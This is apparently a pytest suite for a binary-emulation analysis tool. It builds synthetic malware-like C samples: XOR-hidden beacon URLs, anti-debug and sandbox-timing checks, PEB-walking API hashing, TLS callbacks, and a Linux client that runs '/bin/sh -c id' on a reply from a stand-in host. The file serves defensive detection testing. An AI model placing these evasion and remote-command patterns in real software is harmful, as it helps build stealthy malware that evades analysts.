"""Where runs start, how they get past what a stub decides, and how they end."""

import random

import pytest

from tests.support.native import XOR, build, xored

URL = "https://gate.kestrel.example.net/v3/poll"
HIDDEN = f"""{xored("url", URL, 0x55)} {XOR}
#define REVEAL unxor(url, sizeof url, 0x55)
#define OPEN(url) InternetOpenUrlA(0, url, 0, 0, 0, 0)
"""


def windows(target, source, flags="-O2 -s"):
    return build(target, HIDDEN + source, flags, libraries="wininet", headers="wininet winternl")


GUARDED = """DWORD WINAPI work(void *url) { OPEN(url); }
int main(int count, char **words) {
    if (IsDebuggerPresent()) return OPEN("http://decoy.example.org/");
    DWORD before = GetTickCount(); SYSTEMTIME now; Sleep(2000); GetLocalTime(&now);
    if (GetTickCount() - before < 1900 || now.wYear != 2024 || now.wMonth < 6) return 1;
    if (count != 3 || strcmp(words[1], "--run") || atoi(words[2]) != 31337) return 2;
    if (!getenv("GO") || !fopen("flag", "r")) return 3;
    WaitForSingleObject(CreateThread(0, 0, work, REVEAL, 0, 0), INFINITE); }"""
SERVICE = """void WINAPI serve(DWORD count, char **words) { OPEN(REVEAL); }
int main() { StartServiceCtrlDispatcherA((SERVICE_TABLE_ENTRYA[]){{"Svc", serve}, {0}}); }"""
WINDOW = """LRESULT CALLBACK handle(HWND window, UINT message, WPARAM item, LPARAM _) {
    if (message == WM_COMMAND && LOWORD(item) == 1007) OPEN(REVEAL);
    return 0; }
int main() {
    MSG message; RegisterClassA(&(WNDCLASSA){0, handle});
    CreateWindowA("K", 0, 0, 0, 0, 9, 9, 0, 0, 0, 0);
    while (GetMessageA(&message, 0, 0, 0)) DispatchMessageA(&message); }"""
TLS = """void NTAPI early(void *module, DWORD reason, void *_) { if (reason == 1) REVEAL; }
__attribute__((section(".CRT$XLB"), used)) PIMAGE_TLS_CALLBACK callback = early;
int main() { OPEN(url); }"""
EXPORTS = """__declspec(dllexport) void Prepare() { REVEAL; }
__declspec(dllexport) void Work() { OPEN(url); }"""
BY_HASH = """void *find(unsigned wanted) {
    LIST_ENTRY *head = &NtCurrentTeb()->ProcessEnvironmentBlock->Ldr->InMemoryOrderModuleList;
    for (LIST_ENTRY *link = head->Flink->Flink; link != head; link = link->Flink) {
        char *base = ((void **)link)[4];
        IMAGE_NT_HEADERS *pe = base + ((IMAGE_DOS_HEADER *)base)->e_lfanew;
        IMAGE_EXPORT_DIRECTORY *table = base + pe->OptionalHeader.DataDirectory[0].VirtualAddress;
        for (int i = 0; i < table->NumberOfNames; i++) {
            unsigned hash = 0;
            for (char *c = base + ((DWORD *)(base + table->AddressOfNames))[i]; *c; c++)
                hash = (hash >> 13 | hash << 19) + *c;
            int index = ((WORD *)(base + table->AddressOfNameOrdinals))[i];
            if (hash == wanted) return base + ((DWORD *)(base + table->AddressOfFunctions))[index];
        } } }
int main() {
    ((void WINAPI (*)(char *))find(0xEC0E4E8E))("urlmon.dll");  // LoadLibraryA
    ((void WINAPI (*)(int, char *, char *, int, int))find(0x702F1A36))(0, REVEAL, "a", 0, 0); }"""


@pytest.mark.parametrize(
    ("target", "source", "flags"),
    [
        ("pe32", GUARDED, "-O2 -s"),
        ("pe64", SERVICE, "-O2 -s"),
        ("pe32", WINDOW, "-O1"),
        ("pe64", TLS, "-O2"),
        ("pe32", EXPORTS, "-O2 -shared"),
        ("pe32", BY_HASH, "-O1"),
        ("pe64", BY_HASH, "-O2"),
    ],
    ids=["guarded", "service", "window", "tls", "exports", "hash32", "hash64"],
)
def test_the_url_is_reached(run_tool, target, source, flags):
    ran = run_tool("emulate", windows(target, source, flags))
    assert [(f.value, f.basis, f.slot) for f in ran.findings if f.kind == "url"] == [
        (URL, "used", None)
    ]


def test_parts_are_joined_and_a_beacon_loop_is_left(run_tool):
    source = """int main() {
        HKEY above, below;
        RegOpenKeyExA(HKEY_LOCAL_MACHINE, "Software\\\\Acme", 0, KEY_READ, &above);
        RegOpenKeyExA(above, "Agent", 0, KEY_READ, &below);
        void *server = WinHttpConnect(WinHttpOpen(0, 0, 0, 0, 0), L"a.example.net", 8443, 0);
        void *request = WinHttpOpenRequest(server, L"POST", L"/in", 0, 0, 0, WINHTTP_FLAG_SECURE);
        for (;; Sleep(45000)) WinHttpSendRequest(request, L"X-Api-Key: k_88", -1, 0, 0, 0, 0); }"""
    ran = run_tool("emulate", build("pe32", source, libraries="winhttp", headers="winhttp"))
    assert ran.values("url") == ["https://a.example.net:8443/in"]
    assert (ran.values("token"), ran.values("interval")) == (["k_88"], ["45000"])
    keys = {f.value: f.about.get("role") for f in ran.findings if f.kind == "registry"}
    assert keys == {"Software\\Acme": "parent", "Software\\Acme\\Agent": None}
    assert "did not end" in ran.causes[0]


@pytest.mark.parametrize(("target", "flags"), [("elf", "-O1"), ("arm64", "-O2 -static -s")])
def test_a_request_and_the_commands_of_a_reply_are_followed(run_tool, target, flags):
    source = """int main() {
        struct addrinfo *found, hints = {.ai_socktype = SOCK_STREAM}; char order;
        if (fork() || getaddrinfo("a.example.net", "81", &hints, &found)) return 1;
        int link = socket(AF_INET, SOCK_STREAM, 0);
        if (connect(link, found->ai_addr, found->ai_addrlen)) return 2;
        dprintf(link, "GET /g HTTP/1.1\\r\\nHost: %s\\r\\nUser-Agent: B/%d\\r\\n\\r\\n",
            "a.example.net", 3);
        if (read(link, &order, 1) == 1 && order == 7) execl("/bin/sh", "sh", "-c", "id", 0); }"""
    ran = run_tool("emulate", build(target, source, flags))
    values = [ran.values(kind) for kind in ("host", "port", "url", "user_agent", "command")]
    assert values == [["a.example.net"], ["81"], ["http://a.example.net/g"], ["B/3"], ["id"]]


@pytest.mark.parametrize(
    ("body", "cause"),
    [
        ("for (volatile unsigned n = 0; n != 1; n += 2);", "limit on steps (max_steps)"),
        ("for (;;);", "it loops without end"),
        ("*(volatile int *)8 = 1;", "wrote to memory that is not there"),
        ("char *p = malloc(1 << 26); for (;;) memset(p, rand(), 1 << 26), atoi(p);", "max_steps"),
    ],
    ids=["counting", "spinning", "fault", "copying"],
)
def test_a_run_that_cannot_finish_says_why(run_tool, body, cause):
    program = build("elf", f'int main() {{ {body} system("id"); }}', "-O0")
    ran = run_tool("emulate", program, max_steps=400_000)
    assert (ran.execution, ran.values("command", "used")) == ("completed", [])
    assert cause in ran.causes[0]


def test_code_that_keeps_rewriting_itself_uses_up_the_budget(run_tool):
    source = """int main() {
        char *code = memcpy(mmap(0, 4096, 7, 34, -1, 0), "\\xb8....\\xc3", 6);
        for (;; code[1]++) ((int (*)())code)(); }"""
    ran = run_tool("emulate", build("elf", source, headers="sys/mman"), timeout=30)
    assert ran.execution == "completed"
    assert "max_steps" in ran.causes[0]


@pytest.fixture(scope="module")
def program():
    return windows("pe32", "int main() { OPEN(REVEAL); }")


def test_a_cut_packed_or_foreign_program_says_why(run_tool, program):
    assert "truncated" in run_tool("emulate", program[:3000]).causes[0]
    assert (
        "packed with UPX" in run_tool("emulate", program.replace(b".data\0", b"UPX1\0\0")).causes[0]
    )
    mips = program.replace(b"PE\0\0\x4c\x01", b"PE\0\0\x66\x01")
    assert "is not emulated" in run_tool("emulate", mips).causes[0]
    assert run_tool("emulate", b"plain text").coverage == "not_applicable"


def test_the_same_file_gives_the_same_result(run_tool, program):
    assert run_tool("emulate", program).findings == run_tool("emulate", program).findings


def test_damage_never_breaks_the_tool(run_tool, program):
    chance = random.Random(7)
    for _ in range(20):
        damaged = bytearray(program)
        for _ in range(12):
            damaged[chance.randrange(0x80, 0x1000)] = chance.randrange(256)
        ran = run_tool("emulate", bytes(damaged), max_steps=200_000)
        assert ran.execution == "completed", ran.causes


def test_threads_keep_their_own_variables_and_go_by_locks_and_the_clock(run_tool):
    source = """__thread char *own; char *volatile shared = "M_early"; pthread_mutex_t lock;
    void *locked(void *_) {
        own = "M_other"; pthread_mutex_lock(&lock);
        printf("mutex %s\\n", shared); return "M_back"; }
    void *late(void *_) { sleep(9); printf("mutex %s\\n", shared); }
    int main() {
        pthread_t one, other; void *result; own = "M_own"; pthread_mutex_lock(&lock);
        pthread_create(&one, 0, locked, 0); pthread_create(&other, 0, late, 0);
        sleep(1); sleep(1); sleep(1); shared = "M_set"; pthread_mutex_unlock(&lock);
        pthread_join(one, &result); printf("mutex %s, mutex %s\\n", own, result); }"""
    ran = run_tool("emulate", build("elf", source))
    assert set(ran.values("mutex")) == {"M_set", "M_own", "M_back"}
